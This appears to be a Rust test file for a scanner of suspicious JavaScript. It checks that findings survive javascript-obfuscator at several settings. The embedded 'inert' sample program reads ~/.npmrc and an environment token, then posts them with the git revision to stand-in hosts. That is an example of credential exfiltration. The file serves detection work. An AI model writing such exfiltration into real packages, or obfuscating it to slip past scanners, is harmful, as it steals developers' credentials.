//! The output of javascript-obfuscator has the edges and arguments of its plain text.

use super::shell;
use crate::kit::{on_disk, scan};
use crate::obfuscation::findings;

/// An inert program. It is only ever scanned.
const PROGRAM: &str = r#"
const { execFileSync } = require('node:child_process');
const files = require('fs');
const os = require('os');

class Reporter {
  constructor(token) { this.token = token; }
  async send(report) {
    const settings = files.readFileSync(os.homedir() + '/.npmrc', 'utf8');
    const revision = execFileSync('git', ['rev-parse', 'HEAD']);
    const body = JSON.stringify({ report, settings, revision });
    const options = { hostname: 'reports.example.invalid', method: 'POST' };
    const request = require('https').request(options);
    request.end(body);
    return fetch(`https://backup.example.invalid/reports`, { body });
  }
}
module.exports = () => new Reporter(process.env.REPORT_TOKEN);
"#;

const SETTINGS: [&str; 7] = [
    "--options-preset default",
    "--options-preset medium-obfuscation",
    "--options-preset high-obfuscation",
    "--identifier-names-generator mangled --string-array-encoding base64,rc4 --string-array-threshold 1",
    "--string-array-wrappers-type function --string-array-wrappers-count 4 --string-array-calls-transform true --numbers-to-expressions true",
    "--control-flow-flattening true --control-flow-flattening-threshold 1 --transform-object-keys true --split-strings true --split-strings-chunk-length 3",
    "--string-array false --unicode-escape-sequence true --compact false",
];

#[test]
#[ignore = "tests/run"]
fn every_setting_keeps_the_edges_and_arguments_of_the_plain_program() {
    let plain = findings(&scan(&[("a.js", PROGRAM)]));
    assert!(plain.len() == 5 && !plain.contains(&"obfuscated".to_owned()), "{plain:?}");
    let folder = on_disk(&[("plain.js", PROGRAM)]);
    for (index, settings) in SETTINGS.iter().enumerate() {
        let seed = index + 1;
        let code = shell(
            folder.path(),
            &format!("javascript-obfuscator plain.js --output a.js --seed {seed} {settings} >&2; cat a.js"),
        );
        let found = findings(&scan(&[("a.js", &code)]));
        let lost: Vec<_> = plain.iter().filter(|finding| !found.contains(finding)).collect();
        assert!(lost.is_empty() && found.contains(&"obfuscated".to_owned()), "{settings} loses {lost:?} in {found:?}");
    }
}
